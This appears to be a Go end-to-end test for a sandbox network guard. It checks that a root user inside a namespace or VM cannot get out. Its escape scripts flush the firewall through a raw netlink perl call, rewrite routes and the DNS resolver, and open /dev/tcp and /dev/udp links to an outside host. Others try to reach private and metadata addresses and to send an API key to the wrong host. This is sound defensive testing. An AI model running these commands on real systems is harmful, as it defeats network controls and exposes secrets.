//go:build full

package e2e

import (
	"fmt"
	"net"
	"net/http"
	"slices"
	"strings"
	"testing"

	"holdco/internal/guestnet"
	"holdco/internal/testenv/kvmhost"
	"holdco/internal/testenv/need"
)

func TestRootGainsNoReachInANamespace(t *testing.T) { rootGainsNoReach(t, "namespace") }

func TestRootGainsNoReachInAVM(t *testing.T) {
	if kvmhost.Enter(t) {
		rootGainsNoReach(t, "firecracker")
	}
}

// rootProfile has allow rules for the private addresses, to show that no rule can open them.
const rootProfile = `rules:
  - {id: no-way-out, action: deny, net: "forbidden.test:*", reason: it is a way out}
  - {id: read-only, action: allow, net: api.test, methods: GET}
  - {action: allow, net: open.test}
  - {action: allow, net: other.test, paths: /**}
  - {action: allow, net: "private.test:8080"}
  - {action: allow, net: "metadata.test:8080"}
  - {action: allow, net: "own.test:8080"}
  - {action: allow, net: "HOST:8080"}
  - {action: allow, net: "10.0.0.0/8:8080"}
  - {action: allow, net: "169.254.0.0/16:8080"}
  - {action: allow, net: "100.64.0.0/10:8080"}
`

// flushFirewall sends the kernel what `nft flush ruleset` would, for an image that has no nft.
const flushFirewall = `perl -e 'socket(S, 16, 3, 12) or die "netfilter: $!";
	send(S, join("", map { pack("LSSLLCCn", 20, @$_, 0, 0, 0, 0, 10) } [16, 1], [0xa02, 5], [17, 1]), 0) or die $!;
	recv(S, $reply, 512, 0); $! = -unpack("x16l", $reply); die "netfilter: $!" if $!'`

// tampering holds a script for each part of a guest's network that root can try to change.
var tampering = map[string]string{
	"firewall": flushFirewall,
	"routes":   "ip route add 203.0.113.0/24 dev eth0; ip neighbour add OUTSIDE dev eth0 lladdr " + guestnet.GatewayMAC.String() + "; ip route add HOST via GATEWAY",
	"resolver": "echo nameserver OUTSIDE > /etc/resolv.conf",
}

// escapeAttempt is a script that must fail. says is text that it must print, and events holds the fields of an event that it must
// cause.
type escapeAttempt struct{ name, script, says, events string }

const closedToAll = "kind=net action=deny layer=builtin rule=private-address "

var escapeAttempts = []escapeAttempt{
	{"a denied name", "fetch https://forbidden.test/", "resolve", "kind=dns host=forbidden.test action=deny rule=no-way-out layer=profile"},
	{"a denied name at its address", "fetch --resolve forbidden.test:443:OUTSIDE https://forbidden.test/", "it is a way out", "kind=net host=forbidden.test rule=no-way-out"},
	{"another resolver", `exec 3<>/dev/udp/OUTSIDE/53; printf '\0\1\1\0\0\1\0\0\0\0\0\0\4leak\4test\0\0\1\0\1' >&3
		dd bs=512 count=1 status=none <&3 | od -An -tx1 -j3 -N1 | grep 80 || { echo no such name; false; }`, "no such name", "kind=dns host=leak.test action=deny layer=default"},
	{"DNS over TLS", "exec 3<>/dev/tcp/OUTSIDE/853; cat <&3", "reset", "kind=net port=853 action=deny layer=default"},
	{"a bare address", "fetch http://OUTSIDE/", "no rule matches", "kind=net host=OUTSIDE port=80 action=deny layer=default"},
	{"another port of an allowed name", "fetch http://open.test:8080/", "no rule matches", "kind=net host=open.test port=8080 action=deny"},
	{"QUIC, many times", "for i in {1..30}; do exec 3<>/dev/udp/OUTSIDE/443; echo >&3; read <&3 || true; done; false", "refused", "protocol=udp address=OUTSIDE port=443 action=deny rule=protocol"},
	{"IPv6", "exec 3<>/dev/tcp/2001:db8::1/443", "refused", "protocol=tcp address=2001:db8::1 port=443 rule=protocol"},
	{"a neighbour by its address", "fetch http://GUEST:8080/", "connect", ""},
	{"a neighbour by its name", "fetch http://neighbour:8080/", "resolve", "kind=dns host=neighbour action=deny"},
	{"a neighbour through the gateway", "fetch http://GATEWAY:8080/", "private", closedToAll + "host=GATEWAY"},
	{"a service that is not routed", "fetch http://SERVICE:8080/", "no service", "kind=net host=SERVICE action=deny rule=route"},
	{"the host's port", "fetch http://HOST:8080/", "an address of this host", closedToAll + "host=HOST"},
	{"the host behind a name", "fetch http://own.test:8080/", "resolve", "kind=dns host=own.test rule=private-address"},
	{"a private address", "fetch http://PRIVATE:8080/", "a private address", closedToAll + "host=PRIVATE"},
	{"a private address behind a name", "fetch --resolve private.test:8080:OUTSIDE http://private.test:8080/", "a private address", closedToAll + "host=private.test"},
	{"the metadata range", "fetch http://LINKLOCAL:8080/", "metadata", closedToAll + "host=LINKLOCAL"},
	{"the metadata range behind a name", "fetch --resolve metadata.test:8080:OUTSIDE http://metadata.test:8080/", "metadata", closedToAll + "host=metadata.test"},
	{"a forbidden method", "fetch -X DELETE https://api.test/", "read-only", "kind=http host=api.test method=DELETE action=deny"},
	{"a forbidden method in plain HTTP", "fetch -d x http://api.test/", "read-only", "kind=http host=api.test method=POST action=deny"},
	{"the placeholder to another host", `fetch -H "X-Api-Key: $KEY" https://other.test/`, "is not for other.test", "kind=http host=other.test rule=secret-host"},
	{"the placeholder in plain HTTP", `fetch -u "me:$KEY" http://open.test/`, "is not for open.test", "kind=http host=open.test rule=secret-host"},
	{"the placeholder under another Host", `fetch -H "X-Api-Key: $KEY" -H "Host: api.test" https://other.test/`, "its connection is to", "kind=http rule=host-mismatch"},
}

// ping needs a raw socket, which only a VM's root can have.
var ping = escapeAttempt{"ping", `perl -MSocket -e 'socket(S, AF_INET, SOCK_RAW, 1) or die $!;
	send(S, pack("CCnnn", 8, 0, 0xf7ff, 0, 0), 0, pack_sockaddr_in(0, inet_aton("OUTSIDE"))) or die $!;
	recv(S, $reply, 512, 0); die "unreachable" if unpack("x20C", $reply) == 3'`, "unreachable", "protocol=icmp address=OUTSIDE rule=protocol"}

const fetchFunction = `fetch() { curl -sS --fail-with-body "$@"; }; exec 2>&1; `

func rootGainsNoReach(t *testing.T, driver string) {
	for _, tool := range []string{"curl", "perl"} {
		need.Tool(t, "/usr/bin/"+tool)
	}
	w, vm := newGuardWorld(t, driver), driver == "firecracker"
	fill := strings.NewReplacer("OUTSIDE", w.outside.address, "HOST", w.host.address, "PRIVATE", privateAddress, "LINKLOCAL", linkLocalAddress,
		"GATEWAY", guestnet.Gateway.String(), "GUEST", guestnet.Guest.Addr().String(), "SERVICE", guestnet.Services.Addr().Next().String()).Replace
	w.serveKeyCheck()
	w.setTripwires()
	neighbour := w.sandbox("neighbour", "")
	listening := w.spawn(neighbour.shell(`perl -MIO::Socket::INET -e '$| = 1; $s = IO::Socket::INET->new(LocalPort => 8080, Listen => 5) or die $!;
		print "listening\n"; print "reached\n" while $s->accept'`)...)
	listening.await("listening")
	box := w.sandbox("intruder", fill(rootProfile))
	box.root = true
	contains(t, box.bash(t, "", "id -u").ok(), "0")

	// A namespace sandbox refuses these changes. A VM accepts them, but they affect nothing beyond its own network card.
	for what, script := range tampering {
		if r := box.bash(t, "", fill(script)); (r.status == 0) != vm {
			t.Errorf("changing the %s gave status %d: %s", what, r.status, r.stderr)
		}
	}
	all := escapeAttempts
	if vm {
		all = append(slices.Clone(all), ping)
	}
	var events []string
	for _, a := range all {
		if r := box.bash(t, "", fetchFunction+fill(a.script)); r.status == 0 || !strings.Contains(r.stdout, a.says) {
			t.Errorf("%s: status %d, want a failure that says %q:\n%s%s", a.name, r.status, a.says, r.stdout, r.stderr)
		}
		events = append(events, fill(a.events))
	}
	box.recorded(t, events...)
	if strings.Contains(listening.log(), "reached") {
		t.Error("the neighbour was reached")
	}
	if got, want := w.lookedUp(), []string{"api.test.", "metadata.test.", "open.test.", "other.test.", "own.test.", "private.test."}; !slices.Equal(got, want) {
		t.Errorf("the outside resolver heard %q, want only the allowed names", got)
	}

	// Allowed traffic works, so the policy caused the failures above. On a connection that netguard doesn't intercept, a
	// placeholder arrives unchanged, and is worthless.
	contains(t, box.bash(t, "", `curl -sS -H "X-Api-Key: $KEY" https://api.test/key | tee /workspace/reply`).ok(), "right=true sent=****")
	w.sites.HandleFunc("open.test/unread", func(out http.ResponseWriter, r *http.Request) { fmt.Fprint(out, r.Header.Get("X-Api-Key")) })
	contains(t, box.bash(t, "", `curl -sS --insecure -H "X-Api-Key: $KEY" https://open.test/unread`).ok(), "holdco-placeholder-")

	// search lists the files and processes in the sandbox that hold a pattern. Callers put one letter in brackets, so that grep
	// doesn't find its own command line. /usr is skipped, since it is read-only and existed before the key did.
	search := func(pattern string) string {
		return box.bash(t, "", `{ find / \( -path /usr -o -path /proc -o -path /sys \) -prune -o -type f -print0; printf '%s\0' /proc/[0-9]*/{environ,cmdline}; } |
			xargs -0 grep -las -D skip -e '`+pattern+`' || true`).ok()
	}
	contains(t, search("right=tru[e]\\|holdco-placeholde[r]"), "/workspace/reply", "environ")
	if found := search("[" + w.key[:1] + "]" + w.key[1:]); found != "" {
		t.Errorf("the key is in:\n%s", found)
	}
	if strings.Contains(w.holdco("events", "--json").ok()+w.log()+w.agent.log(), w.key) {
		t.Error("the key is in the record or in a log")
	}
}

// setTripwires serves every address that no sandbox may reach with a handler that fails the test. It checks that the host can
// reach them.
func (w *guardWorld) setTripwires() {
	tripwire := http.HandlerFunc(func(_ http.ResponseWriter, r *http.Request) {
		w.t.Errorf("a sandbox got through with %s %s%s", r.Method, r.Host, r.URL)
	})
	w.sites.Handle("/", tripwire)
	w.serveOn(w.host.listen(8080), tripwire)
	w.serveOn(w.listenOutside(8080), tripwire)
	for _, address := range []string{w.host.address, w.outside.address, privateAddress, linkLocalAddress} {
		conn, err := w.host.dial(w.t.Context(), "tcp", address+":8080")
		check(w.t, err)
		conn.Close()
	}
}

// listenOutside opens a port on all of the outside machine's addresses.
func (w *guardWorld) listenOutside(port int) net.Listener {
	anywhere := w.outside.with()
	anywhere.address = "0.0.0.0"
	return anywhere.listen(port)
}
